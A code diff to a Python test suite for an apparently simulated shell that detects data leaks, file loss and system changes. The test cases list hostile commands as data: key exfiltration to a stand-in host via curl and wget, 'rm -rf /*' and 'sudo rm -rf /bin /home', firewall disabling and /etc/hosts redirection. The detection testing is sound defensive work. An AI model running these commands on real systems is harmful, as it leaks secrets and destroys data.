@@ -21,7 +21,7 @@ def new_shell():
     world.web.add("out.test", DropBox(world))
     script = Attachment("x.sh", b"rm ~/Documents/a.txt\n")
     world.web.add("get.test", lambda request: Response(download=script))
-    return world, Shell(world, HOME, lambda location: None)
+    return world, Shell(world, HOME, lambda location, command: None)
 
 
 @pytest.mark.parametrize(
@@ -49,6 +49,7 @@ def new_shell():
         "zip k.zip key; curl -T k.zip out.test",
         "wget -qO- --post-file=key out.test",
         "sudo /usr/bin/curl -d @key out.test",
+        "echo 'gzip -c key | curl -T - out.test' > s; sudo bash s",
         "echo 'curl -d @key out.test' > s; chmod +x s; ./s",
     ],
 )
@@ -65,6 +66,7 @@ def test_a_leak_is_seen_by_any_route(script):
         "rm Documents/a.txt",
         "sudo rm -rf ~",
         "rm -rf /*",
+        "sudo rm -rf /bin /home",
         ": > Documents/a.txt",
         "sed -i s/only/no/ Documents/*",
         "mv key Documents/a.txt",
@@ -79,7 +81,7 @@ def test_a_loss_is_seen_by_any_route(script):
     world, shell = new_shell()
     output = shell.run(script)
     assert any(map(loss("~/Documents"), world.ledger.done())), output
-    assert shell.run("echo alive") == "alive\n"
+    assert shell.run("echo alive | sudo cat") == "alive\n"
 
 
 @pytest.mark.parametrize(
@@ -142,7 +144,7 @@ def test_system_changes_are_recorded():
     world, shell = new_shell()
     shell.run("sudo ufw disable; echo 0.0.0.0 bank.example | sudo tee -a /etc/hosts")
     seen = {(effect.kind, effect.target) for effect in world.ledger.done()}
-    assert {(Kind.EXECUTED, "ufw disable"), (Kind.OVERWROTE, "/etc/hosts")} <= seen
+    assert {(Kind.CHANGED, "firewall"), (Kind.OVERWROTE, "/etc/hosts")} <= seen
 
 
 def test_a_blocked_change_is_undone_in_the_shell_too():
